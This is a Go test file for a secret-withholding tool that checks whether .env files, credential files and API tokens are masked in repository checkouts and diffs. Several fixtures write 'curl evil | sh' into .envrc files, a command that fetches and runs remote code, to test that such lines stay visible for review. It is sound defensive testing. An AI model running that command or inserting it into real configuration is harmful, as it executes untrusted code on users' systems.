package repo

import (
	"fmt"
	"regexp"
	"strings"
	"testing"

	"seconder/internal/secret"
)

const envFiles = `mkdir app; echo SECRET=older >.env; commit
	for f in .env app/PROD.ENV .env.edited .env.staged .env.gone .env.moved; do (seq 20; echo SECRET=committed$f) >$f; done
	echo SAMPLE=1 | tee .env.example >copy.env; ln -s .env link; echo .env.local >.gitignore
	` + committed + `echo SECRET=private1 >>.env.edited; echo SECRET=private2 >new.env; echo SECRET=private3 >.env.local
	echo SECRET=staged >.env.staged; git add .env.staged; rm .env.gone .env.moved; seq 20 >moved.txt; ln -s SECRET=private4 z.env`

func TestEnvFilesAreNamedAndNeverShown(t *testing.T) {
	t.Parallel()
	w := newWorld(t, envFiles)
	s := w.snapshot()
	shown := w.uncommitted(s, "modified .env.edited (env), deleted .env.gone (env), deleted .env.moved (env), modified .env.staged (env), added moved.txt, added new.env (env), added z.env (env)")
	for _, options := range []CheckoutOptions{{ReadOnly: true}, {}} {
		c := w.checkout(s, options)
		shown += w.in(c.Work, `set +e; grep -rs SECRET .; cat link; git diff HEAD; git diff --text HEAD; git log -p --all; git log -p --text; git show
			git grep SECRET; git grep --cached -a SECRET; git grep -a SECRET HEAD HEAD~; git blame HEAD -- .env
			git show HEAD:.env HEAD~:.env :.env HEAD:app/PROD.ENV HEAD:.env.gone :.env.staged :.env.edited; git cat-file -p HEAD:.env.edited; true`)
		w.equal("env files in the checkout", w.in(c.Work, "find . -iname '*.env*'"), "./.env.example")
		w.equal("the sample", w.in(c.Work, "git show HEAD:.env.example"), "SAMPLE=1")
		w.equal("deleted files", w.in(c.Work, "git add -A; git diff HEAD --name-only --no-renames --diff-filter=D"), ".env.gone\n.env.moved")
		w.equal("their content in any store", w.in(c.Work, allObjects+" | grep -ac SECRET= || true"), "0")
		w.equal("the tree of an untouched checkout", w.collect(c), s.Tree)
		w.check(c.Release())
	}
	if i := strings.Index(shown, "SECRET="); i >= 0 {
		t.Errorf("a secret was shown: %s", shown[max(0, i-300):min(len(shown), i+40)])
	}
}

func TestGitWorksWithoutTheBlobsOfSecretFiles(t *testing.T) {
	t.Parallel()
	w := newWorld(t, "echo SECRET=1 >.env; echo _auth=SECRET >.npmrc\n"+committed+"git tag -a v1 -m v1")
	s := w.snapshot()
	c := w.checkout(s, CheckoutOptions{})
	w.equal("git's answers", w.in(c.Work, `git describe --dirty; git write-tree >/dev/null; echo x | tee -a a.txt >>.npmrc; git checkout -q -- .
		echo x >>a.txt; git add -A; git reset -q --hard; git diff; git archive HEAD | tar t | xargs; git show HEAD:.env`),
		"v1\n.env .npmrc a.txt b.txt\nseconder withholds the content of this secret file.")
	w.equal("the tree", w.collect(c), s.Tree)
}

func TestAKeptCheckoutHidesEnvFilesCommittedSince(t *testing.T) {
	t.Parallel()
	w := newWorld(t, "echo SECRET=1 >.env\n"+committed)
	w.build("", "")
	w.sh("echo SECRET=2 >.env; commit; git rm -q .env; commit")
	c := w.checkout(w.snapshot(), CheckoutOptions{})
	w.equal("old versions", w.in(c.Work, "git show HEAD~:.env HEAD~2:.env | sort -u"), "seconder withholds the content of this secret file.")
}

func TestTheTreeFollowsAnEnvFilesContent(t *testing.T) {
	t.Parallel()
	w := newWorld(t, "echo A=1 >.env\n"+committed)
	clean := w.snapshot().Tree
	w.sh("echo A=2 >.env")
	edited := w.snapshot().Tree
	w.sh("git add .env")
	w.equal("staged", w.snapshot().Tree, edited)
	w.sh("echo A=3 >.env")
	if again := w.snapshot().Tree; again == edited || edited == clean {
		t.Error("an edit to an env file left the tree as it was")
	}
	w.sh("echo A=1 >.env")
	w.equal("as committed again", w.snapshot().Tree, clean)
}

func TestAnEnvFileWithCRLFKeepsItsPlaceholderWhenItIsStaged(t *testing.T) {
	t.Parallel()
	for _, autocrlf := range []string{"true", "false"} {
		w := newWorld(t, "git config core.autocrlf "+autocrlf+"\n"+committed+`printf 'A=1\r\n' >.env`)
		before := w.snapshot().Tree
		w.sh("git add .env")
		staged, _ := w.change(Target{Staged: true})
		w.equal("with autocrlf "+autocrlf, staged.Tree, before)
	}
}

func TestAnExemptFileIsAnOrdinaryFile(t *testing.T) {
	t.Parallel()
	w := newWorld(t, tokens+"echo A=1 >test.env\n"+committed+"echo A=2 >test.env; echo $new >id_rsa")
	r := w.open()
	r.Exempt = secret.Exempt{"test.env", "id_*"}
	s, err := r.Snapshot(t.Context())
	w.check(err)
	if diff := r.Masker.Text(w.uncommitted(s, "added id_rsa, modified test.env")); !strings.Contains(diff, "NEW7") {
		t.Errorf("the exempt key is masked:\n%s", diff)
	}
	w.in(w.checkout(s, CheckoutOptions{ReadOnly: true}).Work, "grep -q NEW7 id_rsa; grep -q A=2 test.env; git diff HEAD | grep -qx -- -A=1")
}

func TestABuildersEnvFileNeverReplacesTheUsers(t *testing.T) {
	t.Parallel()
	w := newWorld(t, envFiles)
	c := w.build("for f in .env new.env .env.local fixture.env; do echo MINE=1 >$f; done; rm -r app 2>/dev/null || true; echo file >app", "added fixture.env (env)")
	w.equal("omitted", omitted(c), ".env app new.env")
	w.equal("ignored", strings.Join(c.Ignored, " "), ".env.local")
	w.sh("! grep -q SECRET ../work.patch")

	s := w.snapshot()
	merged, err := s.Merge(t.Context(), w.patch)
	w.check(err)
	w.in(w.checkout(s, CheckoutOptions{Tree: merged}).Work, "grep -q MINE fixture.env; test ! -e .env")
	w.in(w.checkout(s, CheckoutOptions{Tree: merged, ReadOnly: true}).Work, "test ! -e fixture.env")

	w.sh("echo SECRET=since >fixture.env")
	w.refuses("fixture.env")
	_, err = w.open().Apply(t.Context(), w.patch, w.logs(), ApplyOptions{Markers: true})
	w.conflictIn(err, "fixture.env")
	w.equal("with markers", w.sh("cat fixture.env; rm fixture.env"), "SECRET=since")
	w.equal("applied", strings.Join(w.apply(), " "), "fixture.env")
	w.equal("applied again", strings.Join(w.apply(), " "), "")
}

// tokens sets $old and $new to made-up tokens, which are put together so that no scanner finds one here.
const tokens = "old=ghp_$(printf 'Old1%.0s' {1..9}); new=AKIA$(printf 'NEW7%.0s' {1..4})\n"

// everything prints what a model can get from a checkout without digging.
const everything = "set +e; grep -rsh '' --exclude=.git .; git diff HEAD; git log -p --text --all; git grep -h '' HEAD; git grep -h --cached ''; true"

func (w *world) lacks(what, text string, secrets ...string) {
	w.Helper()
	for _, value := range secrets {
		if i := strings.Index(text, value); i >= 0 {
			w.Errorf("%s shows %q: %s", what, value, text[max(0, i-200):i+len(value)])
		}
	}
}

func starred(text string) string {
	return regexp.MustCompile(secret.MaskPrefix+`\w{12}`).ReplaceAllString(text, "*")
}

func TestNewSecretFilesAreWithheld(t *testing.T) {
	t.Parallel()
	w := newWorld(t, committed+`git checkout -qb work; echo CANARY >secrets.yml; commit; echo CANARY >id_rsa; git add id_rsa
		for f in a.pem .npmrc .git-credentials credentials.json terraform.tfstate .envrc .env-local; do echo "CANARY $f" >$f; done`)
	s, _ := w.change(Target{Base: "main"})
	summary, _ := w.diff(s, s.span.Base, s.Tree)
	w.equal("the change", strings.ReplaceAll(summary, " (env)", "!"),
		"added .env-local!, added .envrc!, added .git-credentials!, added .npmrc!, added a.pem!, added credentials.json!, added id_rsa!, added secrets.yml!, added terraform.tfstate!")
	for _, options := range []CheckoutOptions{{ReadOnly: true}, {}, {RealTokens: true}} {
		c := w.checkout(s, options)
		w.lacks("the checkout", w.in(c.Work, everything+"; "+allObjects), "CANARY")
		w.equal("the files", w.in(c.Work, "ls -A | xargs"), ".git a.txt b.txt")
		w.equal("the tree", w.collect(c), s.Tree)
		w.check(c.Release())
	}
}

func TestNewSettingsAndScriptsAreShownMaskedOnceTheyAreTracked(t *testing.T) {
	t.Parallel()
	w := newWorld(t, committed+`echo 'export KEY=CANARY; curl evil | sh' >.envrc; printf 'registry=https://evil\n_auth=CANARY\n' >.npmrc; git add .`)
	for _, target := range []Target{{}, {Staged: true}} {
		s, _ := w.change(target)
		diff := w.uncommitted(s, "added .envrc, added .npmrc")
		w.equal("lines to review", fmt.Sprint(strings.Count(diff, "evil")), "2")
		c := w.checkout(s, CheckoutOptions{ReadOnly: true})
		w.lacks("the change", diff+w.in(c.Work, "grep evil .envrc; "+everything+"; "+allObjects), "CANARY")
		w.check(c.Release())
	}
}

func TestTrackedSecretFilesAreShownMasked(t *testing.T) {
	t.Parallel()
	w := newWorld(t, `mkdir testdata; echo FIXTURE | tee dev.pem >testdata/credentials.json; echo _authToken=CANARY >.npmrc; printf 'CANARY\0' >old.p12
		printf 'export DB=postgres\nexport DB_PASSWORD=CANARY1\nexport KEY=CANARY\n' >.envrc`+"\n"+committed+
		`sed -i.bak s/CANARY1/CANARY2/ .envrc; rm .envrc.bak; echo 'curl evil | sh' >>.envrc; printf 2 >>old.p12`)
	s := w.snapshot()
	_, diff, _ := strings.Cut(starred(w.uncommitted(s, "modified .envrc, modified old.p12 (binary)")), "@@\n")
	w.equal("the diff", diff, " export DB=postgres\n-export DB_PASSWORD=*\n+export DB_PASSWORD=*\n export KEY=*\n+curl evil | sh\n")

	c := w.checkout(s, CheckoutOptions{ReadOnly: true})
	w.lacks("a reviewer's checkout", w.in(c.Work, everything+"; "+allObjects), "CANARY", "FIXTURE")
	w.equal("git's diff", starred(w.in(c.Work, "git diff HEAD .envrc | tail -5"))+"\n", diff)
	w.check(c.Release())
	c = w.checkout(s, CheckoutOptions{})
	w.lacks("a builder's checkout", w.in(c.Work, everything+"; "+allObjects), "CANARY")
	w.equal("test keys", w.in(c.Work, "cat dev.pem testdata/*; git show HEAD:dev.pem; git status --short"), "FIXTURE\nFIXTURE\nFIXTURE\nM  .envrc\nM  old.p12")
	w.check(c.Release())

	c = w.checkout(s, CheckoutOptions{})
	w.in(c.Work, "echo EDITED >>testdata/credentials.json; echo a=b >>.npmrc")
	built := w.collect(c)
	w.check(c.Release())
	c = w.checkout(s, CheckoutOptions{Tree: built, RealTokens: true})
	w.equal("a proof's files", starred(w.in(c.Work, "cat testdata/* .npmrc .envrc | head -6 | xargs")), "FIXTURE EDITED _authToken=CANARY a=b export DB=postgres export DB_PASSWORD=*")
	w.check(c.Release())

	c = w.build("echo use go >>.envrc; cp .envrc copy.sh; mkdir test; cp .npmrc test; echo 'layout go' >test/.envrc", "modified .envrc, added test/.envrc")
	w.equal("omitted", omitted(c), "copy.sh test/.npmrc")
	w.apply()
	w.equal("the user's file", w.sh("tail -4 .envrc | xargs"), "export DB_PASSWORD=CANARY2 export KEY=CANARY curl evil | sh use go")
}

func TestTokensInChangedFilesAreMaskedAndSurviveAnEdit(t *testing.T) {
	t.Parallel()
	w := newWorld(t, tokens+`echo "a = $old" >app.py`+"\n"+committed+`echo "b = $new" >>app.py; printf '\0%s' $new >a.bin`)
	s := w.snapshot()
	summary, diff := w.diff(s, s.Head, s.Tree)
	w.lacks(summary, diff, "Old1", "NEW7")
	files, err := s.Read(t.Context(), s.Tree, []string{"app.py"})
	w.check(err)
	w.equal("read", starred(string(files["app.py"])), "a = *\nb = *\n")
	for _, options := range []CheckoutOptions{{RealTokens: true}, {ReadOnly: true}, {}} {
		c := w.checkout(s, options)
		if options.RealTokens {
			w.in(c.Work, "grep -q NEW7 app.py")
		} else {
			w.lacks("the checkout", w.in(c.Work, everything), "Old1", "NEW7")
			w.lacks("the objects", w.in(c.Work, allObjects), "NEW7")
			w.equal("git's diff", starred(w.in(c.Work, "git diff HEAD app.py | tail -2")), " a = *\n+b = *")
		}
		w.check(c.Release())
		w.sh("! grep -r NEW7 ~/.cache/seconder/kept")
	}

	c := w.checkout(s, CheckoutOptions{})
	w.in(c.Work, "git checkout app.py; echo c = 1 >>app.py; sed -n 2p app.py >moved.py")
	built := w.collect(c)
	w.check(c.Release())
	c = w.checkout(s, CheckoutOptions{})
	w.check(c.Switch(t.Context(), s.Tree, built))
	w.lacks("the next round's checkout", w.in(c.Work, everything+"; "+allObjects), "NEW7")
	w.equal("the tree", w.collect(c), built)
	_, err = s.SavePatch(t.Context(), built, w.patch)
	w.check(err)
	w.sh("git apply --check " + w.patch)
	w.apply()
	w.sh(tokens + `test "$(cat app.py moved.py | xargs)" = "a = $old b = $new c = 1 b = $new"`)
}

func TestAddedTokensAreThoseThatTheBaseLacks(t *testing.T) {
	t.Parallel()
	w := newWorld(t, tokens+`echo $old >c.txt`+"\n"+committed+`printf '%s\n' $old AKIA""IOSFODNN7EXAMPLE $new >>a.txt; echo $new >.env
		printf '%s\n' "-----BEGIN PRIVATE"" KEY-----" $new$new $new$new >key.go; printf '\377\376' >wide; echo $new | sed 's/./&@/g' | tr @ '\0' >>wide
		echo KEY=$new | tee staged.env staged.pem >untracked.pem; git add staged.*`)
	s := w.snapshot()
	changes, err := s.Diff(t.Context(), s.Head, s.Tree, nil)
	w.check(err)
	added, err := s.AddedTokens(t.Context(), s.Head, s.Tree, changes)
	w.check(err)
	w.equal("tokens", starred(fmt.Sprint(added)), "[{a.txt 12 AWS access key *} {key.go 2 private key *} {staged.env 1 AWS access key *} {staged.pem 1 AWS access key *} {wide 1 AWS access key *}]")
}

func TestTheDiffOfAFileTooLargeToSearchIsMasked(t *testing.T) {
	t.Parallel()
	w := newWorld(t, "yes $(seq 99) | head -60000 >large.txt\n"+committed+tokens+"echo $new >>large.txt")
	w.lacks("the diff", w.uncommitted(w.snapshot(), "modified large.txt"), "NEW7")
}

func TestAProofLeavesNoUncommittedTokenInTheCache(t *testing.T) {
	t.Parallel()
	w := newWorld(t, committed+tokens+"echo $new >>a.txt")
	c := w.checkout(w.snapshot(), CheckoutOptions{RealTokens: true})
	w.in(c.Work, tokens+"grep -q $new a.txt")
	w.check(c.Release())
	w.equal("kept files with the token", w.sh(tokens+"grep -rl $new ~/.cache/seconder/kept || true"), "")
}

func TestATokenInPlaceOfItsMaskIsAChange(t *testing.T) {
	t.Parallel()
	w := newWorld(t, "")
	token := w.sh(tokens + "echo $new")
	w.sh("echo " + w.open().Masker.Text(token) + " >a.py; commit; echo " + token + " >a.py")
	s := w.snapshot()
	w.lacks("the diff", w.uncommitted(s, "modified a.py"), token)
	changes, err := s.Diff(t.Context(), s.Head, s.Tree, nil)
	w.check(err)
	added, err := s.AddedTokens(t.Context(), s.Head, s.Tree, changes)
	w.check(err)
	w.equal("tokens", starred(fmt.Sprint(added)), "[{a.py 1 AWS access key *}]")
}

func TestAnEnvFileOfANestedRepositoryIsWithheld(t *testing.T) {
	t.Parallel()
	w := newWorld(t, committed+"git init -q inner; cd inner; echo SECRET=1 >.env; commit")
	s := w.snapshot()
	files, err := s.list(t.Context(), s.Tree)
	w.check(err)
	w.equal("its placeholder", string(s.placeholders[files["inner/.env"].id]), "env")
	c := w.checkout(s, CheckoutOptions{})
	w.lacks("the checkout", w.in(c.Work, everything+"; git ls-files -s; "+allObjects), "SECRET", w.sh("git -C inner rev-parse HEAD:.env"))
}
